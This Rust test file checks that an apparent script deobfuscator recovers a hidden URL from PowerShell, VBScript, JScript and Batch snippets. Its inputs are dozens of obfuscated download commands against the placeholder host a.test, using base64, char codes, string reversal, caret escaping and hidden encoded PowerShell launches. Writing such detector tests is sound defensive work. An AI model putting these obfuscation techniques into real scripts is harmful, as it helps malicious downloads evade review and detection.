//! Each way of hiding a string gives the same address.

use super::spell;
use crate::scripts::Language::{self, Batch, Jscript, Powershell, Vbscript};

const ADDRESS: &str = "http://a.test/x";

fn plain(language: Language, code: &str) -> String {
    spell(vec![(language, code.into())], Vec::new()).statements.into_iter().map(|it| it.plain + "\n").collect()
}

fn check(language: Language, all: &[&str]) {
    let spelt = all.iter().map(|code| (code, plain(language, code)));
    let missed: Vec<_> = spelt.filter(|(code, plain)| code.contains(ADDRESS) || !plain.contains(ADDRESS)).collect();
    assert!(missed.is_empty(), "{missed:#?}");
}

#[test]
fn powershell_is_spelt_out() {
    check(
        Powershell,
        &[
            "$c.DownloadFile('ht' + 'tp://a.' +\n 'test/x', $unknown)",
            "iwr (\"{1}{0}/{2}\" -f '://a.test', 'http', 'x')",
            "$p = @('http:', '', 'a.test', 'x'); iwr ($p -join '/')",
            "$h = 'a.test'; iwr \"http://$h/$('x')\"",
            "$h = 'a.test'; iwr http://$h/x",
            "$c = @{ Site = 'a.test' }; iwr \"http://$($c.Site)/x\"",
            "[string]$u = 'http://a'\n$u += '.test/x'\niwr $u",
            "iwr ('hXXp://a#test/x' -replace 'xx', 'tt').Replace('#', '.')",
            "$r = 'x/tset.a//:ptth'; iwr (-join $r[-1..-($r.Length)])",
            "$r = 'x/tset.a//:ptth'.ToCharArray(); [array]::Reverse($r); iwr ([string]::Join('', $r))",
            "iwr ([regex]::Matches('x/tset.a//:ptth', '.', 'RightToLeft').Value -join '')",
            "iwr ([char]104 + [char]0x74 + 'tp://a.test/x')",
            "iwr (((105, 117 | % { [char]($_ -bxor 1) }) -join '') + 'tp://a.test/x')",
            "$u = ''; foreach ($n in 105, 117) { $u += [char]($n - 1) }; iwr ($u + 'tp://a.test/x')",
            "function D { param([string]$s)\n$o = ''\nfor ($i = 0; $i -lt $s.Length; $i += 2) {\n\
             $o += [char][Convert]::ToInt32($s.Substring($i, 2), 16) }\nreturn $o }\niwr ((D '6874') + 'tp://a.test/x')",
            "iwr ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('aHR0cDovL2EudGVzdC94')))",
            "& ($env:ComSpec[4, 15, 25] -join '') \"iwr ('http://a' + '.test/x')\"",
        ],
    );
}

#[test]
fn vbscript_is_spelt_out() {
    check(
        Vbscript,
        &[
            "r.Open \"GET\", Chr(104) & ChrW(&H74) & _\r\n \"tp://a.test\" + \"/x\", False",
            "u = StrReverse(\"x/tset.a//:ptth\") : Fetch u",
            "Const h = \"a#test\"\nu = \"http://\"\nu = u & Replace(h, \"#\", \".\")\nu = u & \"/x\"\nFetch(u)",
            "Fetch Join(Array(\"http:\", \"\", \"a.test\", \"x\"), \"/\")",
            "For Each n In Split(\"105 117\")\nu = u & Chr(n - 1)\nNext\nFetch u & \"tp://a.test/x\"",
            "Fetch D(\"iuuq\") & \"://a.test/x\"\nFunction D(s)\nDim i, o\nFor i = 1 To Len(s)\n\
             o = o & Chr(Asc(Mid(s, i, 1)) - 1)\nNext\nD = o\nEnd Function",
            "Execute \"Fetch \"\"http://a\"\" & \"\".test/x\"\"\"",
            "Execute Decode(\"ImEiICYgImh0dHA6Ly9hIiAmICIudGVzdC94Ig==\")",
            "f.WriteLine \"$u = 'http://a' + '.test/x'\"",
            "s.Run \"powershell -w hidden -c \"\"iwr ('http://a'+'.test/x')\"\"\", 0",
        ],
    );
}

#[test]
fn jscript_is_spelt_out() {
    check(
        Jscript,
        &[
            "if (never) { var h = 'a.test', u = '\\x68ttp://' + h + '/x'; get(u); }",
            "get('x/tset.a//:ptth'.split('').reverse().join(''))",
            "get(String.fromCharCode(104, 116) + ['tp:', '', 'a~.te~st', 'x'].join('/').replace(/~/g, ''))",
        ],
    );
}

#[test]
fn batch_is_spelt_out() {
    check(
        Batch,
        &[
            "set a=ht\r\nset \"b=tp://a.test\"\r\ncurl %a%%b%/x",
            "c^url h^tt%nothing%p://a.test/x",
            "set k=__a#test__\nset k=%k:#=.%\ncurl http://%k:~2,-2%/x",
            "cmd /v:on /c \"set a=a.test&& curl http://!a!/x\"",
            "cmd /c \"set a=a.test&& call curl http://%a%/x\"",
            "if not defined h set h=a.test\ncurl http://%h%/x",
            "echo $u = 'http://a' + '.test/x' >> %TEMP%\\a.ps1",
            "set k=pth\nfor %%n in (2 1 1 0) do set u=!u!!k:~%%n,1!\ncurl !u!://a.test/x",
            "powershell -nop -enc JwBoAHQAdABwADoALwAvAGEAJwArACcALgB0AGUAcwB0AC8AeAAnAA==",
        ],
    );
}

#[test]
fn a_long_payload_is_decoded_to_its_end() {
    let hex: String = format!("{}{ADDRESS}", "x ".repeat(10_000)).bytes().map(|it| format!("{it:02x}")).collect();
    check(
        Vbscript,
        &[&format!("h = \"{hex}\"\nFor i = 1 To Len(h) Step 2\ns = s & Chr(\"&H\" & Mid(h, i, 2))\nNext\nGo s")],
    );
}

#[test]
fn comments_are_dropped() {
    for (language, code) in [
        (Powershell, "# a\n<# b #>go"),
        (Vbscript, "' a\nREM b\ngo"),
        (Jscript, "// a\n/* b */go"),
        (Batch, "rem a\n:: b\n@go"),
    ] {
        assert_eq!(plain(language, code), "go\n");
    }
}

#[test]
fn growth_nesting_and_loops_end_and_leave_the_rest_read() {
    for (language, start) in [
        (Powershell, "$a = 'xx'\n".to_owned() + &"$a = $a + $a\n".repeat(100)),
        (Powershell, "(".repeat(20_000) + &")".repeat(20_000)),
        (Powershell, "function f($n) { f $n; f $n }\nf 1".into()),
        (Vbscript, "For a = 1 To 60000\nFor b = 1 To 60000\nc = b\nNext\nNext".into()),
        (Batch, "set a=xx\n".to_owned() + &"set a=%a%%a%\n".repeat(100)),
    ] {
        assert!(plain(language, &(start + "\nlast")).ends_with("last\n"));
    }
}
